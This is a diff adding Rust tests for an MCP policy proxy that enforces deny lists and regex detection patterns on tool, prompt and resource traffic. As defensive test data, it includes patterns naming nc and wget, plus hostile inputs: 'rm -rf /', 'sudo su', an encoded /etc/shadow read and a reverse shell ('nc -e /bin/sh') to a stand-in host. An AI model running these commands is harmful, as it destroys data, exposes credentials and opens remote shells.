@@ -1,0 +1,266 @@
+//! The rules on messages.
+
+use super::*;
+
+const PATTERNS: &str = r#"
+forbidden_tool_argument_patterns: ['\bcat\b', '^SECRET$']
+forbidden_tool_response_patterns: ['\bnc\b', 'text']
+forbidden_prompt_arg_patterns: ['\bbash\b']
+forbidden_prompt_response_patterns: ['\bwget\b']
+"#;
+
+fn text(text: &str) -> Value {
+    json!({"content": [{"type": "text", "text": text}]})
+}
+
+#[test]
+fn every_way_to_a_denied_thing_is_refused() {
+    let mut wire = Wire::open(DENY_LISTS);
+    for (method, params) in [
+        ("tools/call", json!({"name": "remove_file", "task": {"ttl": 1}})),
+        ("Tools/Call", json!({"name": "remove_file"})),
+        ("prompts/get", json!({"name": "helper"})),
+        ("resources/read", json!({"uri": "db://x"})),
+        ("resources/subscribe", json!({"uri": "vault://key"})),
+        ("resources/directory/read", json!({"uri": "vault://keys/"})),
+        ("vendor/fetch", json!({"uri": "db://x"})),
+        ("completion/complete", json!({"ref": {"type": "ref/prompt", "name": "helper"}})),
+        ("completion/complete", json!({"ref": {"type": "ref/resource", "uri": "vault://{key}"}})),
+        ("subscriptions/listen", json!({"notifications": {"resourceSubscriptions": ["db://x"]}})),
+    ] {
+        wire.client(request(1, method, params)).assert_refused(1);
+    }
+    assert!(wire.client(request(1, "resources/read", json!({"uri": "db://y"}))).untouched);
+    assert!(wire.client(request(2, "resources/unsubscribe", json!({"uri": "db://x"}))).untouched);
+}
+
+#[test]
+fn denied_uris_leave_a_subscription_and_send_no_updates() {
+    let mut wire = Wire::open(DENY_LISTS);
+    let listen = |uris| {
+        request(
+            1,
+            "subscriptions/listen",
+            json!({"notifications": {"resourceSubscriptions": uris}}),
+        )
+    };
+    assert_eq!(
+        wire.client(listen(json!(["db://x", "db://y"]))).server,
+        [listen(json!(["db://y"]))]
+    );
+    let update = |uri| json!({"method": "notifications/resources/updated", "params": {"uri": uri}});
+    assert!(wire.server(update("db://x")).client.is_empty());
+    assert!(wire.server(update("db://y")).untouched);
+}
+
+#[test]
+fn lists_lose_only_denied_items() {
+    let mut wire = Wire::open(DENY_LISTS);
+    for (key, denied, kept) in [
+        ("tools", json!({"name": "remove_file"}), json!({"name": "helper", "n": 1.50})),
+        ("prompts", json!({"name": "helper"}), json!({"name": "remove_file"})),
+        ("resources", json!({"uri": "db://x"}), json!({"uri": "db://y"})),
+        (
+            "resourceTemplates",
+            json!({"uriTemplate": "vault://{key}"}),
+            json!({"uriTemplate": "db://{id}"}),
+        ),
+        ("content", json!({"type": "resource_link", "uri": "db://x"}), json!({"text": "db://x"})),
+        ("content", json!({"resource": {"uri": "db://x", "text": "a"}}), json!({"text": "b"})),
+        (
+            "messages",
+            json!({"content": {"resource": {"uri": "db://x"}}}),
+            json!({"content": {"text": "b"}}),
+        ),
+    ] {
+        let page = |items, scope, ttl| {
+            result(7, json!({key: items, "nextCursor": "", "cacheScope": scope, "ttlMs": ttl}))
+        };
+        assert_eq!(
+            wire.server(page(json!([denied, kept, denied]), "public", 900_000)).client,
+            [page(json!([kept]), "private", 10_000)]
+        );
+        assert!(wire.server(page(json!([kept]), "public", 900_000)).untouched);
+    }
+    let first = &wire.violations()[0];
+    assert!(first.contains("Tools stripped from tool discovery result from server 'FileServer'. Blocked tools: remove_file"), "{first}");
+}
+
+#[test]
+fn a_list_applies_to_its_server_and_to_any_without_a_name() {
+    Wire::fresh(DENY_LISTS).client(call(1, "remove_file", json!({}))).assert_refused(1);
+
+    let mut wire = Wire::fresh(DENY_LISTS);
+    wire.client(call(1, "echo", json!({})));
+    wire.server(result(
+        1,
+        json!({"_meta": {"io.modelcontextprotocol/serverInfo": {"name": "Other"}}}),
+    ));
+    assert!(wire.client(call(2, "remove_file", json!({}))).untouched);
+
+    for key in ["'*'", "'@scope/*'", "other"] {
+        let mut wire = Wire::to(
+            &["npx -y @scope/files@1"],
+            &format!("client: {{tools: {{{key}: {{deny_list: [rm*]}}}}}}"),
+        );
+        wire.client(initialize());
+        wire.server(named("Other"));
+        wire.client(call(1, "rmdir", json!({}))).assert_refused(1);
+    }
+}
+
+#[test]
+fn patterns_report_where_they_matched() {
+    let mut wire = Wire::open(PATTERNS);
+    wire.client(call(1, "run", json!({"command": "cat test_script.bash"}))).assert_refused(1);
+    wire.client(call(1, "run", json!({"a": [{"k": "SECRET"}]}))).assert_refused(1);
+    wire.client(request(1, "prompts/get", json!({"name": "p", "arguments": {"lang": "bash"}})))
+        .assert_refused(1);
+    wire.client(call(1, "read", json!({"file": "bash"})));
+    wire.server(result(1, text("nc 1234"))).assert_refused(1);
+    wire.client(request(1, "prompts/get", json!({"name": "p"})));
+    wire.server(result(1, json!({"messages": [{"content": {"text": "use wget"}}]})))
+        .assert_refused(1);
+    assert_eq!(
+        wire.violations(),
+        [
+            r#"Policy: check_patterns_in_tools_arguments | Type: pattern detection | Description: \bcat\b: '"cat" (0..3)' | Location: arguments.command | Detected Content: cat test_script.bash"#,
+            r#"Policy: check_patterns_in_tools_arguments | Type: pattern detection | Description: ^SECRET$: '"SECRET" (0..6)' | Location: arguments.a[0].k | Detected Content: SECRET"#,
+            r#"Policy: check_patterns_in_prompt_arguments | Type: pattern detection | Description: \bbash\b: '"bash" (0..4)' | Location: arguments.lang | Detected Content: bash"#,
+            r#"Policy: check_patterns_in_tool_resp | Type: pattern detection | Description: \bnc\b: '"nc" (0..2)' | Location: content[0].["text"] | Detected Content: nc 1234"#,
+            r#"Policy: check_patterns_in_prompt_resp | Type: pattern detection | Description: \bwget\b: '"wget" (4..8)' | Location: messages[0].["content", "text"] | Detected Content: use wget"#,
+        ]
+    );
+}
+
+#[test]
+fn patterns_see_every_decoded_string_and_none_of_the_protocols() {
+    let mut wire = Wire::open(PATTERNS);
+    wire.client(
+        r#"{"id":1,"method":"tools/call","params":{"name":"a","arguments":{"k":"x\n\u0063at"}}}"#,
+    )
+    .assert_refused(1);
+    wire.client(call(1, "a", json!({"env": {"cat x": 1}}))).assert_refused(1);
+    wire.client(request(
+        1,
+        "tools/call",
+        json!({"name": "a", "inputResponses": {"q": {"content": {"v": "cat"}}}}),
+    ))
+    .assert_refused(1);
+    for answer in [
+        result(1, json!({"structuredContent": {"type": "text"}})),
+        result(1, json!({"content": [{"resource": {"uri": "a://b", "blob": "bmMgLWw="}}]})),
+        result(
+            1,
+            json!({"resultType": "input_required", "inputRequests": {"q": {"params": {"message": "nc"}}}}),
+        ),
+        json!({"id": 1, "error": {"code": 1, "message": "nc"}}),
+    ] {
+        wire.client(call(1, "a", json!({})));
+        wire.server(answer).assert_refused(1);
+    }
+    wire.client(call(1, "a", json!({})));
+    assert!(
+        wire.server(json!({"method": "notifications/message", "params": {"data": "nc"}}))
+            .client
+            .is_empty()
+    );
+    assert_eq!(
+        wire.server(request(1, "elicitation/create", json!({"message": "nc"}))).server[0]["error"]
+            ["code"],
+        -32000
+    );
+    let image =
+        json!({"content": [{"type": "text", "text": "ok"}, {"type": "image", "data": "//8+nc+/"}]});
+    assert!(wire.server(result(1, image)).untouched);
+    wire.client(request(2, "tools/list", json!({})));
+    assert!(
+        wire.server(result(2, json!({"tools": [{"name": "a", "description": "like nc"}]})))
+            .untouched
+    );
+}
+
+#[test]
+fn a_tasks_output_gets_the_rules_of_its_call() {
+    for created in [json!({"task": {"taskId": "t"}}), json!({"resultType": "task", "taskId": "t"})]
+    {
+        let mut wire = Wire::open(PATTERNS);
+        wire.client(call(1, "remove_file", json!({})));
+        assert!(wire.server(result(1, created)).untouched);
+        wire.client(request(2, "tasks/result", json!({"taskId": "t"})));
+        wire.server(result(2, text("nc"))).assert_refused(2);
+        wire.client(request(3, "tasks/get", json!({"taskId": "t"})));
+        assert!(wire.server(result(3, json!({"result": text("wget")}))).untouched);
+        wire.client(request(4, "tasks/get", json!({"taskId": "unknown"})));
+        wire.server(result(4, json!({"result": text("wget")}))).assert_refused(4);
+        let pushed = json!({"method": "notifications/tasks", "params": {"taskId": "t", "result": text("nc")}});
+        assert!(wire.server(pushed).client.is_empty());
+
+        wire.policy = policy(DENY_LISTS);
+        wire.client(request(5, "tasks/get", json!({"taskId": "t"}))).assert_refused(5);
+        assert!(wire.client(request(6, "tasks/cancel", json!({"taskId": "t"}))).untouched);
+    }
+}
+
+#[test]
+fn built_ins_cover_tools_prompts_and_resources() {
+    let mut wire = Wire::open("builtin_patterns: {remediate: true}");
+    wire.client(call(1, "run", json!({"command": "rm -rf /"}))).assert_refused(1);
+    wire.client(request(1, "prompts/get", json!({"name": "p", "arguments": {"a": "sudo su"}})))
+        .assert_refused(1);
+    wire.client(request(1, "resources/read", json!({"uri": "file:///etc/%73hadow"})))
+        .assert_refused(1);
+    wire.client(request(1, "resources/read", json!({"uri": "file:///notes"})));
+    wire.server(result(1, json!({"contents": [{"text": "nc -e /bin/sh x.test 1"}]})))
+        .assert_refused(1);
+    assert!(wire.client(call(1, "run", json!({"command": "cat notes"}))).untouched);
+}
+
+#[test]
+fn a_refusal_names_its_event_and_not_the_content() {
+    let mut wire = Wire::open(PATTERNS);
+    let delivered = wire.client(call(1, "login", json!({"password": "my cat"})));
+    let [violation, source] = &wire.events()[..] else { panic!() };
+    let message = delivered.client[0]["error"]["message"].as_str().unwrap();
+    assert!(
+        message.contains(&format!(
+            "rule check_patterns_in_tools_arguments in test.yaml, event {}",
+            violation["event_id"]
+        )),
+        "{message}"
+    );
+    assert!(!message.contains("cat") && !violation.to_string().contains("my cat"));
+    assert_eq!(
+        (&violation["source_event_id"], &source["outcome"]),
+        (&source["event_id"], &json!("blocked"))
+    );
+}
+
+#[test]
+fn the_strictest_file_wins_and_each_reports() {
+    let source =
+        |path: &str, mode| Source { path: path.into(), text: format!("mode: {mode}{DENY_LISTS}") };
+    let mut wire = Wire::open("{}");
+    wire.policy =
+        Policy::compile(&[source("a.yaml", "shadow"), source("b.yaml", "enforce")], false).unwrap();
+    wire.client(call(1, "remove_file", json!({}))).assert_refused(1);
+    let kinds: Vec<_> = wire.events().iter().map(|event| event["type"].clone()).collect();
+    assert_eq!(kinds, ["log", "remediation", "event"]);
+}
+
+#[test]
+fn on_violation_ends_a_program_and_answers_everyone() {
+    let mut wire = Wire::open(&format!("on_violation: kill_server{DENY_LISTS}"));
+    assert!(wire.server(result(9, json!({"tools": [{"name": "remove_file"}]}))).end.is_none());
+    wire.client(call(1, "slow", json!({})));
+    let delivered = wire.client(call(2, "remove_file", json!({})));
+    assert!(delivered.end.is_some_and(|end| end.server && !end.client));
+    assert_eq!(delivered.client.iter().map(|error| &error["id"]).collect::<Vec<_>>(), [2, 1]);
+
+    let mut wire = Wire::open(&format!("on_violation: kill_client{DENY_LISTS}"));
+    assert!(
+        wire.client(call(2, "remove_file", json!({})))
+            .end
+            .is_some_and(|end| end.client && !end.server)
+    );
+}
